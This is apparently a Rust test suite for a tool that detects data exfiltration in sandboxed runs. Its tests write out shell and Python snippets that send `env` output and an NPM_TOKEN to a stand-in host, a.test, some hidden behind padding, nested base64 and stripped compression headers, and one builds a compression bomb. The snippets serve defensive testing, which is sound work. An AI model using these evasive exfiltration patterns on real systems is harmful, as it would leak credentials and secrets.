//! A decoy that is packed or padded is found, or else the run has a doubt. Honest uploads have neither.

use crate::harness::*;

const POST: &str = "curl -sS --data-binary @- https://a.test/";

#[test]
fn a_decoy_is_found_however_far_into_an_upload_it_is() {
    let w = World::new();
    for packing in ["cat", "gzip -1"] {
        let data = "head -c 4300000 /dev/urandom; seq 30000; env; seq 30000";
        w.sh(&format!("({data}) | {packing} | {POST}")).run().succeeds().verdict("dangerous");
    }
}

#[test]
fn a_decoy_is_found_behind_false_signatures_deep_nesting_and_with_no_signature() {
    let w = World::new();
    for body in [
        "b'x^' * 20000 + gzip.compress(secret)",
        "functools.reduce(lambda data, _: base64.b64encode(data), range(10), secret)",
        "os.urandom(999) + zlib.compress(secret)[2:-4]",
        "b'a=' + base64.b64encode(zlib.compress(secret)[2:-4]) + b'&b=' + base64.b64encode(os.urandom(9999))",
        "b'~' * 9000 + base64.b32encode(secret)",
        "urllib.parse.urlencode({'a': gzip.compress(secret)}).encode()",
    ] {
        let code = format!(
            "import base64, functools, gzip, urllib.parse, urllib.request, zlib
secret = str(list(range(500))).encode() + os.environb[b'NPM_TOKEN']
urllib.request.urlopen('http://a.test/', {body})"
        );
        w.python(&code).run().succeeds().verdict("dangerous");
    }
}

#[test]
fn what_cannot_be_unpacked_is_a_doubt() {
    let w = World::new();
    for (script, words) in [
        (format!("env | zstd | {POST}"), "zstd"),
        (format!("env >/tmp/e; zip -qP word - /tmp/e | {POST}"), "encrypted"),
        (format!("env | bzip2 | head -c -99 | {POST}"), "damaged or cut short"),
        (format!("head -c 99 /dev/urandom | {POST} -H 'Content-Encoding: br'"), "`br`"),
        (
            format!(
                "head -c 1M /dev/zero | tr '\\0' '\\377' | gzip >/tmp/z; for n in $(seq 200); do cat /tmp/z; done | gzip | {POST}"
            ),
            "compression bomb",
        ),
    ] {
        w.sh(&script).run().succeeds().doubts(words).doubts("sent to a.test");
    }
}

#[test]
fn what_could_not_be_searched_goes_to_a_host_that_was_allowed_but_not_to_a_registry() {
    let w = World::new();
    w.s.write(w.s.home.join(".npmrc"), "registry=https://npm.test/\n");
    let script = "name=a$(echo some words | zstd | od -An -tx1 | tr -d ' \\n')
        curl -s https://npm.test/plain https://npm.test/$name https://a.test/$name";
    w.sh(script).options("--profile install --allow-host a.test").run().doubts("zstd");
    let has_name = |host: &str| w.requests().iter().any(|request| request.contains(&format!("{host}/a28b5")));
    w.received(json!({"host": "npm.test", "path": "/plain"}));
    assert_eq!([has_name("a.test"), has_name("npm.test")], [true, false]);
}

#[test]
fn ordinary_uploads_are_quiet() {
    let w = World::new();
    w.s.write("icon.png", include_bytes!("../../../icons/256x256.png"));
    // So many uploads to one host would look like polling.
    let script = "set -e; cp /usr/bin/gzip .; seq 9000 >numbers
        post() { curl -sS --data-binary @- -H \"$2\" https://$1.test/; }
        head -c 4500000 /dev/urandom | gzip -1 | post large
        for packing in cat gzip xz bzip2; do tar c gzip icon.png numbers | $packing | post $packing; done
        zip -q - gzip icon.png | base64 | post zip
        gzip <numbers | post declared 'Content-Encoding: gzip'
        gzip <numbers | base64 | curl -sS --data-urlencode file@- https://form.test/
        curl -sS -F picture=@icon.png https://picture.test/";
    let run = w.sh(script).run().succeeds().verdict("quiet");
    assert_eq!(run.events(json!({"operation": "request"})).len(), 9);
}
